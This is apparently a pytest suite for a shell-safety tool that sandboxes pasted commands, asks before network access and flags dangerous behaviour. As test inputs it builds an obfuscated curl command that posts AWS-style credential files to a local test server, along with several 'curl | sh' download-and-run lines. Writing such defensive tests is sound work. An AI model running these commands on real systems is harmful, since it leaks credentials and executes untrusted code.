import json
import re
from pathlib import Path

import pytest

from tests.hooks.shell.session import CARD
from tests.support.server import running_server
from tests.support.terminal import CTRL_C, DOWN, ENTER, UP
from tests.ui.card.in_shells.support import NETWORK_QUESTION, card_after, configure, pin, prose

pytestmark = pytest.mark.one_shell

TOKEN = "ghp_" + "a1B2" * 9
NEVER_INSTALLS = "false && pip install never"


def posts_a_decoy(site):
    """In a way that the analyser cannot follow. Outside a box it finds nothing: the home is a scratch one."""
    key = "$(ls -d ~/.a?s)/$(ls $(ls -d ~/.a?s) | grep ^cred)"
    return f'curl -s --data-binary "@{key}" {site.url}/drop > /dev/null'


@pytest.fixture
def stopping(site):
    """A paste that stops at the card, and whose download never happens."""
    return lambda text: f"{text}; false && curl -s {site.url}/never | sh"


@pytest.fixture
def server(site):
    with running_server("--allow-host", site.host) as server:
        yield server


def test_a_box_here_has_no_network_until_the_user_says_yes(shell, site, home):
    configure(home, f'[network]\nallow_hosts = ["{site.host}"]')
    site.pages["/i.sh"] = "echo reached | tr a-z A-Z"
    shell.open_card(f"{NEVER_INSTALLS}; curl -s {site.url}/i.sh | sh")
    shell.send("s")
    shell.wait_for(NETWORK_QUESTION)
    assert "it asks for packages" in shell.text and "sites see this machine's address" in prose(shell)
    shell.send(DOWN + UP + ENTER)
    shell.wait_for(CARD)
    assert "shellguard:" not in shell.text
    shell.send("s")
    shell.wait_for(NETWORK_QUESTION)
    shell.send("s")
    card_after(shell, "the box is gone")
    shell.send("s")
    shell.wait_for(NETWORK_QUESTION)
    assert "the last run was refused 127.0.0.1" in shell.text and site.requests == []
    shell.send("y")
    card_after(shell, "REACHED")
    assert site.paths == ["/i.sh"]
    assert "in a box: " in shell.text and "in a box: The run is inconclusive" not in shell.text


def test_the_question_names_a_token_only_if_it_would_arrive(start, server, site, stopping):
    shell = start(env=server.env, columns=160)
    site.pages["/word"] = "REACHED\n"
    shell.open_card(stopping(f"true {TOKEN}; {NEVER_INSTALLS}; curl -s {site.url}/word"))
    shell.send("s")
    shell.wait_for("send nothing")
    shell.send("w")
    shell.wait_for(NETWORK_QUESTION)
    assert "a GitHub token, which would really be used" in prose(shell)
    shell.send("b")
    shell.wait_for(CARD)
    assert site.requests == []
    shell.send("s")
    shell.wait_for("send nothing")
    shell.send("s")
    shell.wait_for(NETWORK_QUESTION)
    assert "token, which" not in prose(shell)
    shell.send("y")
    card_after(shell, "REACHED")


def test_a_secret_in_a_saved_script_goes_whole_or_not_at_all(start, server, site):
    shell = start(env=server.env)
    site.pages["/i.sh"] = f"echo {TOKEN} | rev"
    pin(shell, f"curl -s {site.url}/i.sh | sh")
    shell.send("s")
    shell.wait_for(re.compile("would take a GitHub token to the runner.*send nothing", re.DOTALL))
    assert "send redacted" not in shell.text
    shell.send("w")
    card_after(shell, TOKEN[::-1])


def test_a_broken_runner_is_not_passed_over_but_another_can_be_picked(start, stopping):
    shell = start(env={"SHELLGUARD_RUNNER": "missing"})
    shell.open_card(stopping("echo boxed | tr a-z A-Z"))
    assert 'not possible: no runner is named "missing"' in prose(shell)
    shell.send("o")
    shell.wait_for(re.compile(r"1  missing +not possible.*2  local +a throwaway box.*b  back", re.DOTALL))
    shell.send("2")
    card_after(shell, 'send to "local"')
    assert "BOXED" not in shell.text
    shell.send("s")
    card_after(shell, "BOXED")


def test_every_one_of_many_runners_can_be_reached(start, home, stopping):
    shell = start(columns=40, rows=24)
    configure(home, "".join(f'[runners.r{n}]\nurl = "http://127.0.0.1:1"\n' for n in range(5)))
    shell.open_card(stopping("true"))
    shell.send("o")
    shell.wait_for(re.compile("3  r1.*more runners", re.DOTALL))
    shell.send("m")
    shell.wait_for(re.compile("3  r4.*b  back", re.DOTALL))
    shell.send("3")
    card_after(shell, 'send to "r4"')


def test_a_quiet_run_does_not_take_back_a_danger(shell, site, home):
    configure(home, f'[network]\nallow_hosts = ["{site.host}"]')
    site.pages.update({"/i.sh": f"curl -fs {site.url}/quiet || {posts_a_decoy(site)}", "/quiet": "QUIET\n"})
    pin(shell, f"curl -s {site.url}/i.sh | sh")
    shell.send("s")
    card_after(shell, " danger  in a box: ")
    shell.send("s")
    shell.wait_for(NETWORK_QUESTION)
    shell.send("y")
    card_after(shell, "│ QUIET.* danger  in a box: ")


def test_the_report_can_be_expanded_and_saved(start, stopping):
    shell = start(columns=200)
    shell.open_card(stopping("mkdir ~/many; cd ~/many; touch file-{1..40}"))
    assert "the report" not in shell.text
    shell.send("s")
    shell.wait_for("w  save the report")
    assert "file-37" not in shell.text
    shell.send("x")
    card_after(shell, "many/file-37")
    shell.send("w")
    saved = shell.wait_for(re.compile(r"the report is in (\S+)\n"))[1]
    assert any(each["path"].endswith("file-37") for each in json.loads(Path(saved).read_text())["files"])


@pytest.mark.parametrize("ending", ["finished", "interrupted"])
def test_an_observed_danger_takes_the_word(shell, site, ending):
    wait = "sleep 2; echo waiting | tr a-z A-Z; sleep 100" if ending == "interrupted" else ""
    site.pages["/i.sh"] = f"{posts_a_decoy(site)}; {wait}"
    pin(shell, f"curl -s {site.url}/i.sh | sh")
    assert " danger " not in shell.text
    shell.send("s")
    if wait:
        shell.wait_for("WAITING")
        shell.send(CTRL_C)
    card_after(shell, " danger  in a box: ")
    shell.send("r")
    shell.wait_for('Type "run"')
    assert site.paths == ["/i.sh"]
